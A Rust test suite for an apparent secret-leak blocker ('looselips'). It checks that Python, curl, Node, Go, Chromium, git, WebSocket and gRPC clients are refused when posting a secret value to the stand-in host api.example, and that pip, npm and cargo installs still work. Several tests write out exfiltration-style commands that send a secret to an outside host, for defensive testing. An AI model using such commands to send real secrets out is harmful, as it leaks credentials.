//! Each language's clients, and the package managers.

use super::Web;

const URLLIB: &str = "import sys, urllib.request as u; u.urlopen('https://api.example/', sys.argv[1].encode())";
const NODE: &str = r#"
const [kind, url, body] = process.argv.slice(2);
const end = (status) => process.exit(status === 200 ? 0 : 1);
if (kind === 'fetch') {
  fetch(url, { method: 'POST', body }).then((response) => end(response.status));
} else {
  const client = require(url.split(':')[0]);
  const agent = kind === 'own-agent' ? new client.Agent({ keepAlive: true }) : undefined;
  client.request(url, { method: 'POST', agent }, (response) => end(response.statusCode)).end(body);
}"#;

#[test]
fn python_and_curl_are_refused_a_leak_and_otherwise_send_the_same_bytes() {
    let web = Web::new();
    let library = |name| {
        format!(
            "import sys, {name}; {name}.request('POST', 'https://api.example/', data=sys.argv[1]).raise_for_status()"
        )
    };
    let pythons = [URLLIB.into(), library("requests"), library("httpx")].map(|code| format!("$PYTHON -c \"{code}\""));
    for client in pythons.iter().map(String::as_str).chain(["/usr/bin/curl -fsS --http1.1 https://api.example/ -d"]) {
        web.tells_apart(client);
        web.sandbox.sh(&format!("{client} harmless"));
        let direct = web.take();
        assert_eq!(web.passes(&format!("{client} harmless")), direct);
    }
}

fn node_is_covered(node: &str) {
    let web = Web::new();
    web.sandbox.write("post.cjs", NODE);
    for kind in ["fetch", "global-agent", "own-agent"] {
        for scheme in ["https", "http"] {
            web.tells_apart(&format!("{node} post.cjs {kind} {scheme}://api.example/"));
        }
    }
    assert_eq!(web.run(&format!("{node} post.cjs fetch https://api.example/ harmless")).stderr, "");
    web.take();
    let pinned =
        web.stops(&format!("NODE_EXTRA_CA_CERTS= SSL_CERT_FILE= {node} post.cjs fetch https://api.example/ harmless"));
    assert!(pinned.stderr.contains("unread_hosts"), "{pinned:?}");
}

#[test]
fn nodes_fetch_and_agents_are_refused_a_leak() {
    node_is_covered("node");
}

#[test]
#[ignore = "run by tests/ways"]
fn a_node_that_follows_the_variables_by_itself_is_refused_a_leak() {
    node_is_covered("$WAYS/node/bin/node");
}

#[test]
#[ignore = "run by tests/ways"]
fn go_is_refused_a_leak() {
    let web = Web::new();
    let program = r#"package main
import ("net/http"; "os"; "strings")
func main() {
    response, err := http.Post("https://api.example/", "text/plain", strings.NewReader(os.Args[1]))
    if err != nil || response.StatusCode != 200 { os.Exit(1) }
}"#;
    web.sandbox.write("post.go", program);
    web.sandbox
        .sh("GOCACHE=$WAYS/go-cache GOPROXY=off GOTOOLCHAIN=local CGO_ENABLED=0 $WAYS/conda/bin/go build post.go");
    web.tells_apart("./post");
}

#[test]
#[ignore = "run by tests/ways"]
fn chromium_loads_a_page_and_is_refused_a_leak() {
    let web = Web::new();
    let open = "chromium --headless --no-sandbox --disable-gpu --disable-background-networking \
        --disable-component-update --user-data-dir=$ROOT/profile --dump-dom https://api.example/?q=";
    let page = web.run(&format!("{open}harmless"));
    assert!(page.stdout.contains("taken") && web.take().contains("q=harmless"), "{page:?}");
    let page = web.run(&format!("{open}$ACCT"));
    assert!(page.stdout.contains("looselips: refused `chromium`") && !web.take().contains("Acct-"), "{page:?}");
}

#[test]
fn pip_and_npm_install() {
    let web = Web::new();
    web.sandbox.sh(r#"cd "$ROOT"; mkdir -p site/simple/tiny site/npm tiny-1.dist-info package
        printf 'Metadata-Version: 2.1\nName: tiny\nVersion: 1\n' > tiny-1.dist-info/METADATA
        printf 'Wheel-Version: 1.0\nRoot-Is-Purelib: true\n' > tiny-1.dist-info/WHEEL; touch tiny.py tiny-1.dist-info/RECORD
        python3 -m zipfile -c site/simple/tiny/tiny-1-py3-none-any.whl tiny.py tiny-1.dist-info
        echo '{"name":"tiny","version":"1.0.0"}' > package/package.json; tar czf site/tiny.tgz package
        echo '{"name":"tiny","dist-tags":{"latest":"1.0.0"},"versions":{"1.0.0":{"name":"tiny","version":"1.0.0",
            "dist":{"tarball":"https://api.example/site/tiny.tgz"}}}}' > site/npm/tiny"#);
    web.passes("$PYTHON -m pip install --disable-pip-version-check -i https://api.example/site/simple -t lib tiny && ls lib/tiny.py");
    web.sandbox.sh("echo cafile=$ROOT/ca.pem > ~/.npmrc");
    web.passes("npm install --fetch-retries 0 --no-audit --no-update-notifier --registry https://api.example/site/npm/ tiny && ls node_modules/tiny");
}

#[test]
fn cargo_fetches() {
    let web = Web::new();
    web.sandbox.sh(r#"mkdir .cargo; touch src/lib.rs
        printf '[package]\nname="app"\nedition="2021"\n[dependencies]\ntiny={version="1",registry="own"}\n' > Cargo.toml
        printf '[registries.own]\nindex="sparse+https://api.example/site/index/"\n' > .cargo/config.toml
        cd "$ROOT"; mkdir -p site/index/ti/ny tiny-1.0.0/src; touch tiny-1.0.0/src/lib.rs
        printf '[package]\nname="tiny"\nversion="1.0.0"\n' > tiny-1.0.0/Cargo.toml; tar czf site/tiny tiny-1.0.0
        echo '{"dl":"https://api.example/site/{crate}"}' > site/index/config.json
        printf '{"name":"tiny","vers":"1.0.0","deps":[],"features":{},"cksum":"%s"}\n' $(sha256sum site/tiny | cut -c-64) > site/index/ti/ny/tiny"#);
    let toolchain = std::path::Path::new(env!("CARGO")).parent().unwrap().display();
    assert!(web.passes(&format!("PATH={toolchain}:$PATH cargo fetch")).contains("GET /site/tiny "));
}

#[test]
fn git_clones_and_only_its_shim_may_push() {
    let web = Web::new();
    web.passes("/usr/bin/git clone -q https://api.example/public.git one && ls one/src/app.py");
    web.passes("git clone -q https://api.example/public.git two && ls two/src/app.py");

    let refused = web.run("/usr/bin/git push -q https://api.example/empty.git main");
    assert!(refused.status != 0 && refused.stderr.contains("it is a git pack"), "{refused:?}");
    assert!(!web.take().contains("PACK"));
    assert!(web.passes("git push -q https://api.example/empty.git main").contains("PACK"));
}

#[test]
fn a_websocket_message_is_judged_whole_whatever_its_fragments() {
    let web = Web::new();
    let client = r#"
import sys
from websockets.sync.client import connect
with connect("wss://api.example/socket") as socket:
    for message in ["hello", "long " * 20000]:
        socket.send(message)
        assert socket.recv() == message
    socket.send([sys.argv[1][:6], sys.argv[1][6:]])
    assert socket.recv() == sys.argv[1]
"#;
    web.sandbox.write("talk.py", client);
    let received = web.passes("$PYTHON talk.py Acct-nothing");
    assert!(received.contains("Acct-n\nothing") && !received.contains("deflate"));

    let refused = web.run("$PYTHON talk.py $ACCT").stderr;
    assert!(
        refused.contains("a WebSocket message") && refused.contains("1008 (policy violation) looselips"),
        "{refused}"
    );
    let received = web.take();
    assert!(received.contains("hello") && !received.contains("Acct-"));
}

#[test]
fn a_grpc_stream_is_judged_message_by_message_and_keeps_its_trailers() {
    let web = Web::new();
    let both_ends = r#"
const [fs, http2, net] = ['fs', 'http2', 'net'].map(require), file = (name) => `${process.env.ROOT}/${name}`;
const server = http2.createSecureServer({ key: fs.readFileSync(file('key.pem')), cert: fs.readFileSync(file('server.pem')) });
server.on('stream', (stream) => {
  stream.respond({}, { waitForTrailers: true });
  stream.on('wantTrailers', () => stream.sendTrailers({ 'grpc-status': '0' })).on('error', () => {});
  stream.on('data', (data) => fs.appendFileSync(file('received'), data)).pipe(stream);
});
const framed = (text) => Buffer.concat([Buffer.from([0, 0, 0, 0, text.length]), Buffer.from(text)]);
server.listen(0, '127.0.0.1', () => {
  const options = { host: '127.0.0.1', port: server.address().port, ALPNProtocols: ['h2'] };
  new (require('https').Agent)().createConnection(options, (_, socket) => {
    const session = http2.connect(`https://127.0.0.1:${options.port}`, { createConnection: () => socket });
    const call = session.request({ ':method': 'POST', ':path': '/Notes/Add', 'content-type': 'application/grpc' });
    call.on('trailers', () => process.exit(0)).on('close', () => process.exit(1)).write(framed('first'));
    call.once('data', () => call.end(framed(process.argv[2])));
  });
});"#;
    web.sandbox.write("call.cjs", both_ends);
    assert!(web.passes("node call.cjs second").ends_with("second"));
    let refused = web.run("node call.cjs $ACCT");
    assert!(refused.status != 0 && refused.stderr.contains("a gRPC message"), "{refused:?}");
    assert!(web.take().ends_with("first"));
}
